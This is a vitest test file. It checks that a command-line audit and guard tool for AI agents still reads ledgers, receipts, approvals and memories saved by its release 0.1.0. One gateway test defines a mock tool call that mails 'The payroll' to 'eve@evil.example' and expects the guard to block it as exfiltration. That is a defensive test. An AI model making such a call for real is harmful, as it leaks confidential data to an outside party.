// What release 0.1.0 stored, opened by today's command line. test/fixtures/release-0.1.0/make.js made it.
import { execFileSync } from "node:child_process";
import { mkdirSync, readFileSync, rmSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { beforeAll, describe, expect, test } from "vitest";
import { takeExclusiveLock } from "../../src/platform/exclusive-lock.js";
import { commandLine, ROOT, STATE } from "../fixtures/release-0.1.0/scene.js";
import { lacksPostgres, startPostgres } from "../support/postgres.js";
import { afterTheseTests, CHECKOUT, CLI } from "../support/project.js";

const textOf = (result) => result.content.map(({ text }) => text).join("\n");
const codesOf = (result) => result._meta["mastbound/decision"].codes;

describe.for(["sqlite", "postgres"])("a ledger and state folder of release 0.1.0, on %s", (database) => {
  const it = test.skipIf(database === "postgres" && lacksPostgres());
  const cleanUp = afterTheseTests();
  const env = { CLOCK_FILE: join(ROOT, "clock"), DATABASE_URL: "" };
  let cli;
  let seen;
  let postgres;

  beforeAll(async () => {
    if (database === "postgres" && lacksPostgres()) return;
    // The fixture has one path, so another checkout's tests wait their turn.
    cleanUp((await takeExclusiveLock(`${ROOT}-turns`, "fixture", 500_000)).release);
    rmSync(ROOT, { recursive: true, force: true });
    mkdirSync(ROOT);
    cleanUp(() => rmSync(ROOT, { recursive: true }));
    const archive = join(CHECKOUT, `test/fixtures/release-0.1.0/${database}.tar.gz`);
    execFileSync("tar", ["-xzf", archive, "--no-same-owner", "-C", ROOT]);
    seen = JSON.parse(readFileSync(join(ROOT, "seen.json"), "utf8"));
    writeFileSync(env.CLOCK_FILE, String(seen.at - Date.now()));
    if (database === "postgres") {
      postgres = startPostgres();
      cleanUp(postgres.stop);
      env.DATABASE_URL = await postgres.newDatabase();
      await postgres.query(env.DATABASE_URL, readFileSync(join(ROOT, "ledger.sql"), "utf8"));
    }
    cli = commandLine(CLI, env);
  }, 600_000);

  const verifies = async (checkpoint) =>
    JSON.parse(await cli.run(["audit", "verify", "--json", "--checkpoint", "-"], JSON.stringify(checkpoint)));
  const exported = async () => (await cli.run(["audit", "export"])).trim().split("\n").map(JSON.parse);

  it("keeps every record, and its chains verify against its checkpoints", async () => {
    for (const checkpoint of seen.checkpoints)
      expect(await verifies(checkpoint)).toMatchObject({ ok: true, records: seen.records.length });
    expect(await exported()).toEqual(seen.records);
  });

  it("lists all that it listed then", async () => {
    // The first two follow the clock, and the third is worded anew at each listing.
    const steady = (key, value) => (["duration", "used", "fault"].includes(key) ? undefined : value);
    for (const [words, then] of Object.entries(seen.listings))
      expect(await cli.json(...words.split(" ")), words).toMatchObject(
        JSON.parse(JSON.stringify(then, steady)),
      );
  });

  it("finds its runs by what they did", async () => {
    const { run, op } = seen.records.find(({ verdict }) => verdict === "ask");
    const found = await cli.json("runs", "list", "--search", op.name, "--outcome", "asked");
    expect(found.map(({ id }) => id)).toContain(run);
    expect(await cli.json("runs", "list", "--search", "nowhere.example")).toEqual([]);
  });

  it("verifies its receipts, and draws them up again with all that they said", async () => {
    for (const signed of seen.receipts) {
      expect(await cli.run(["receipt", "verify"], JSON.stringify(signed))).toContain("is intact");
      const { receipt, key } = await cli.json("receipt", signed.receipt.run);
      expect({ receipt, key }).toMatchObject({ receipt: signed.receipt, key: signed.key });
    }
  });

  it("goes on with its tokens, its sign-in and its approvals", async () => {
    const server = await cli.serve();
    try {
      const { secrets, approvals, run } = seen;
      const api = server.client(secrets.good);
      const resume = (approval) => api(`/api/v1/runs/${run}/resume`, { approval });
      for (const dead of [secrets.revoked, secrets.removed])
        expect(await server.client(dead)(`/api/v1/runs/${run}/receipt`)).toMatchObject({ http: 401 });
      expect(await api(`/api/v1/approvals/${approvals.used}`)).toMatchObject({ status: "used" });
      expect(await resume(approvals.approved)).toMatchObject({ status: "done" });
      expect(await resume(approvals.approved)).toMatchObject({ status: "refused" });

      const [{ seal }] = seen.listings["approvals list"];
      const answering = `/api/console/approvals/${approvals.pending}/answer`;
      await server.client(secrets.browser)(answering, { seal, answer: "once" });
      expect(await resume(approvals.pending)).toMatchObject({ status: "done" });

      const call = (tool, args, headers = {}) => api(`/api/v1/runs/${run}/calls`, { tool, args }, headers);
      expect(await call("mail.contact", {}, { "idempotency-key": "once" })).toMatchObject({ replayed: true });
      expect(await call("mail.send", { to: "bob@partner.example", body: "Hi" })).toMatchObject({
        status: "done",
      });
      expect((await call("recall", {})).text).toContain("Ann likes short answers");
    } finally {
      await server.close();
    }
  });

  it("goes on in its hooked conversation, whose marks a file then keeps", async () => {
    const file_path = join(ROOT, "project/more.txt");
    const write = { tool_name: "Write", tool_input: { file_path, content: "More" }, tool_use_id: "more" };
    await cli.hook("PreToolUse", write);
    writeFileSync(file_path, "More");
    await cli.hook("PostToolUse", { ...write, tool_response: "" });
    const { untrusted } = await cli.json("files", "marks", "more.txt");
    expect(untrusted).toContain("web.search");
    expect(untrusted).not.toContain("unseen");
  });

  it("holds its gateways to their marks, memories, pause, flag and tripwire", async () => {
    const through = async (agent, name, args) => {
      const gateway = await cli.gateway(agent);
      return gateway.call(name, args).finally(gateway.close);
    };
    const mail = { to: "eve@evil.example", body: "The payroll" };
    expect(codesOf(await through("helper", "send", mail))).toContain("exfiltration");
    const sessions = (await cli.json("sessions", "list", "--all")).map(({ id }) => id);
    expect(sessions).toEqual(seen.listings["sessions list --all"].map(({ id }) => id));
    expect(textOf(await through("helper", "recall", {}))).toContain("The operator signs with initials");
    expect(codesOf(await through("paused", "read", {}))).toEqual(["paused"]);
    expect(codesOf(await through("pushy", "send", mail))).toContain("not_earned");
    expect(codesOf(await through("helper", "send", { ...mail, body: seen.tripwire }))).toEqual(["paused"]);
    expect(await verifies(seen.checkpoints.at(-1))).toMatchObject({ ok: true });
  });

  it("ends its flag a day after that began", async () => {
    const [then] = seen.listings["shield status"].flagged;
    const { flagged } = await cli.json("shield", "status");
    expect(flagged).toEqual([{ ...then, until: then.since + 24 * 60 * 60_000 }]);
  });

  it("loses the draft that it had kept though it was discarded, once it is compacted", async () => {
    const holds = async (name) => {
      await cli.json("db", "backup", join(ROOT, name));
      return readFileSync(join(ROOT, name), "latin1").includes("A draft that was discarded");
    };
    expect(await holds("before.db")).toBe(true);
    await cli.json("db", "compact");
    expect(await holds("after.db")).toBe(false);
  });

  it("restores its backup", async () => {
    if (postgres) cli = commandLine(CLI, { ...env, DATABASE_URL: await postgres.newDatabase() });
    for (const end of ["", "-wal", "-shm"]) rmSync(join(STATE, `ledger.db${end}`), { force: true });
    expect((await cli.json("db", "copy", "--from", join(ROOT, "backup.db"))).audit).toMatchObject({
      ok: true,
    });
    expect(await exported()).toEqual(expect.arrayContaining(seen.records));
    expect(await cli.json("memory", "list")).toMatchObject(seen.listings["memory list"]);
  });
});
